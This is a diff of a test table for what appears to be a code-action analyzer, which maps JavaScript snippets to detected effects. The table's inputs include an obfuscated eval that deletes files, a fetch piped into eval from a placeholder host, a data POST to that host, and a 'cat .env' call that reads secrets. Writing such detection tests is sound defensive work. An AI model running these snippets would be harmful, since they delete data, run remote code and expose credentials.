@@ -27,7 +27,7 @@ CASES = {
     "new Function('fs.rmSync(\"a\")')(); eval(atob('ZnMucm1TeW5jKCJiIik='))": "delete a | delete b",
     "fetch('https://a.example').then(r => r.text()).then(eval)": "+connect https://a.example | risk runs_download",
     "fetch('https://a.example', {method: 'POST', body: 'x'})": "send https://a.example",
-    "await new pg.Client().query('DELETE FROM a')": "sql DELETE FROM a",
+    "await new pg.Client().query('DELETE FROM a WHERE b')": "sql DELETE FROM a WHERE b",
     "text(await tools.exec_command({cmd: 'cat .env'}))": ran("cat .env"),
     '// @exec: {"yield_time_ms": 1}\nr = await tools.exec_command({"cmd": "ls"}); return': ran("ls"),
     "for (const f of ['a', 'b']) await tools.exec_command({cmd: `cat ${f}`})": ran("cat a", "cat b"),
